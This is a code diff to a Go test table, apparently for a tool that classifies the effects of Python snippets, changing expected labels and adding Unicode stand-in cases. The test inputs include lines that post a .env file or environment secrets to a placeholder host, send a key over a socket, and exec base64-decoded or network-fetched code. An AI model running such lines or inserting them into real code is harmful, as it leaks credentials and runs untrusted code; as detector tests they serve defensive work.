@@ -54,8 +54,8 @@ var pythonExamples = []example{
 	{"p = subprocess.Popen(['sh']); p.communicate('ls'); p.kill(); os.kill(p.pid, 9); os.kill(12, 9)", "exec sh (ls); kill 12"},
 	// Network and secrets.
 	{"requests.post('https://x.test', data=open('.env').read())", "read /p/.env; request https://x.test (POST) <file:/p/.env"},
-	{"h = {}\nh['k'] = os.getenv('KEY')\nhttpx.get(f'https://x.test/{i}', headers=h)", "request https://x.test/… (GET) <$KEY"},
-	{"s = requests.Session()\ns.headers.update({'a': os.environ['KEY']})\ns.delete('https://x.test')", "request https://x.test (DELETE) <$KEY"},
+	{"h = {}\nh['k'] = os.getenv('KEY')\nhttpx.get(f'https://x.test/{i}', headers=h)", "request https://x.test/… (GET) ^KEY"},
+	{"s = requests.Session()\ns.headers.update({'a': os.environ['KEY']})\ns.delete('https://x.test')", "request https://x.test (DELETE) ^KEY"},
 	{"from urllib.request import *\nurlopen(Request('https://x.test', json.dumps(dict(os.environ)).encode()))", "request https://x.test (POST) <env"},
 	{"s = socket.socket(); s.connect(('x.test', 1)); s.send(os.environ['KEY'])", "socket x.test <$KEY"},
 	{"HTTPServer = http.server.HTTPServer\nHTTPServer(('0.0.0.0', 80), h)", "listen 0.0.0.0"},
@@ -76,6 +76,9 @@ var pythonExamples = []example{
 	{"exec(base64.b64decode(s))", "eval <decoded"},
 	{"exec(requests.get('https://x.test').text)", "request https://x.test (GET); eval <net:https://x.test"},
 	{"ｅval(x)", "obscure"},
+	// The caller's stand-ins.
+	{"os.remove('\U00100000/a'); os.remove(os.path.dirname('/a/\U00100000'))", "delete \U00100000/a; delete …"},
+	{"print('\U00100000'[1:]); \U00100000", "obscure; print <caller:\U00100000"},
 	// Local modules.
 	{"import tools, cycle", "edit /p/log"},
 	{"from tools import wipe\nwipe('a')", "edit /p/log; delete-r /p/a"},
